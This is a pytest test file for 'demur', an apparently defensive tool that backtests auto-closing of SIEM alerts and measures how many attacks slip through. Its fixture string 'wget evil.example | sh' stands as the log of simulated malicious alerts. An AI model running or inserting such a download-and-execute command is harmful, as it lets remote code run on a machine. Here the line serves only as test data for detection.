import json
import random
import sqlite3
from contextlib import closing
from datetime import UTC, datetime, timedelta

import pytest

from demur import Gate
from demur.kinds.alerts.backtest import methods

START = datetime(2026, 3, 1, tzinfo=UTC)
BACKUP, SHELL = "backup finished ok", "wget evil.example | sh"


def alert(minute, log=BACKUP, *, label="benign", rule="100", host="db", number=0):
    record = {"id": f"{minute}.{number}", "rule": {"id": rule, "level": 5}, "agent": {"name": host}}
    if minute is not None:
        record["timestamp"] = (START + timedelta(minutes=minute)).isoformat()
    return {"label": label, "record": record | {"full_log": log}}


def attack(minute, log=SHELL, **details):
    return alert(minute, log, label="malicious", **details)


def hourly(hours):
    return [alert(60 * hour) for hour in range(hours)]


@pytest.fixture
def written(tmp_path):
    def write(rows):
        path = tmp_path / "history.jsonl"
        path.write_text("".join(json.dumps(row) + "\n" for row in rows))
        return path

    return write


@pytest.fixture
def backtest(demur, written):
    def run(rows, *options):
        result = demur("backtest", written(rows), "--json", *options)
        assert result.code == 0, result.err
        return result.json[0]

    return run


@pytest.fixture
def fit(demur, written, tmp_path):
    return lambda rows: " ".join(demur("fit", written(rows), "--out", tmp_path / "judge").out.split())


def counts(part, method="demur"):
    return [(share["count"], share["total"]) for share in part[method].values()]


@pytest.mark.parametrize(("delay", "closed"), [("30m", 9), ("1h", 9), ("3h", 7), ("1d", 0)])
def test_nothing_closes_before_its_verdict_arrives(backtest, delay, closed):
    overall = backtest(hourly(10), "--delay", delay)["overall"]
    assert counts(overall)[0] == counts(overall, "suppression")[0] == (closed, 10)


def test_a_new_attack_under_a_noisy_rule_is_held_where_suppression_misses_it(backtest, monkeypatch):
    rows = [*hourly(30), attack(301), attack(302), attack(1600)]
    random.Random(0).shuffle(rows)
    assert counts(backtest(rows)["overall"])[0] == (6, 30)  # The first verdict holds the host for a day.
    monkeypatch.setenv("DEMUR_HOLD_HOURS", "0.1")
    results = backtest(rows)
    assert counts(results["overall"]) == [(29, 30), (0, 3), (0, 2)]
    assert counts(results["overall"], "suppression") == [(29, 30), (3, 3), (2, 2)]
    assert [(day["day"], counts(day)[1]) for day in results["days"]] == [
        ("2026-03-01", (0, 2)),
        ("2026-03-02", (0, 1)),
    ]
    assert [(rule["rule"], counts(rule)) for rule in results["rules"]] == [
        ("100", counts(results["overall"]))
    ]


def test_a_closed_attack_teaches_nothing_and_a_held_one_does(backtest):
    assert counts(backtest([*hourly(10), attack(200, BACKUP)])["overall"]) == [(9, 10), (1, 1), (1, 1)]
    assert counts(backtest([*hourly(10), attack(1, BACKUP)])["overall"]) == [(1, 10), (0, 1), (0, 1)]


def test_a_burst_is_held_as_the_real_gate_holds_it(backtest, written):
    burst = [attack(300, BACKUP, number=number) for number in range(40)]
    with Gate(history=written(hourly(1))) as gate:
        closed = sum(each.outcome == "permit" for each in gate.assess_many(row["record"] for row in burst))
    assert 0 < closed < 40
    assert counts(backtest([*hourly(1), *burst])["overall"])[1:] == [(closed, 40), (0, 1)]


def test_an_alert_sent_many_times_is_no_burst(backtest):
    assert counts(backtest([alert(0), *[alert(300)] * 40])["overall"])[0] == (40, 41)


def test_the_policy_applies(backtest, tmp_path):
    policy = tmp_path / "policy.cedar"
    policy.write_text('@id("nothing") forbid (principal, action, resource);')
    assert counts(backtest(hourly(5), "--policy", policy)["overall"])[0] == (0, 5)


def test_a_miss_rate_that_the_history_cannot_support_holds_everything(backtest):
    assert counts(backtest(hourly(5), "--max-miss", 0.05)["overall"])[0] == (0, 5)


@pytest.mark.parametrize(("hosts", "interval"), [(9, None), (10, [0, pytest.approx(0.3085, abs=1e-4)])])
def test_the_miss_rate_rests_on_episodes_not_alerts(backtest, hosts, interval):
    scans = [attack(100 + minute, host=f"web{host}") for host in range(hosts) for minute in range(5)]
    results = backtest([*hourly(3), *scans])
    assert results["miss_rate_measured"] == bool(interval)
    assert results["overall"]["demur"]["attacks_closed"].get("interval") == interval


def test_relearning_stays_linear_when_every_alert_is_new(backtest, monkeypatch):
    read, extended = [], methods.extended
    monkeypatch.setattr(methods, "extended", lambda known, new: read.append(len(new)) or extended(known, new))
    draw = random.Random(0)
    backtest([alert(60 * hour, " ".join(draw.choices("ghijklmnop", k=9))) for hour in range(300)])
    assert max(read) > 200
    assert sum(read) <= 500 + 4 * 300


def test_nothing_is_recorded_or_embedded(backtest, home):
    backtest(hourly(5))
    with closing(sqlite3.connect(home / "ledger.db")) as ledger:
        assert ledger.execute("SELECT count(*) FROM bodies").fetchone() == (0,)
    assert not (home / "cache").exists()


def test_the_report_keeps_a_rule_as_text(demur, written):
    row = alert(0, rule="[red]\x1b")
    row["record"]["manager"] = {"name": "siem"}
    out = demur("backtest", written([row])).out
    assert "wazuh [red]\\x1b" in out
    assert "The miss rate is unmeasured" in out


def test_alerts_with_no_time_are_left_out(backtest):
    assert backtest([*hourly(3), alert(None)])["untimed"] == 1


def test_bad_input_gets_one_line(demur, written, fit, tmp_path):
    assert "unmeasured: no alert in the history has a time" in fit([alert(None)])
    for arguments, message in [
        ([written([alert(None)])], "a backtest needs event times"),
        ([tmp_path / "judge"], "is a fitted judge"),
        ([tmp_path / "history.jsonl", "--delay", "soon"], "not a length of time"),
    ]:
        run = demur("backtest", *arguments)
        assert (run.code, run.out) == (2, "")
        assert message in run.err.splitlines()[-1]


def test_a_fit_with_no_attack_leads_with_routines_and_claims_no_miss_rate(fit, home):
    report = fit(hourly(10))
    assert "Learned 1 routine of 1 rule. Test: 3 alerts" in report
    assert "Benign closed 3/3" in report
    assert "The miss rate is unmeasured: the test has no attack" in report
    assert not (home / "cache").exists()


def test_an_episode_at_the_split_cannot_vouch_for_itself(fit):
    report = fit([*hourly(10), *(attack(minute, BACKUP) for minute in (390, 410, 430))])
    assert "judged by a fit on the 7 before" in report
    assert "Attacks closed 3/3 3/3 Episodes missed 1/1 1/1" in report
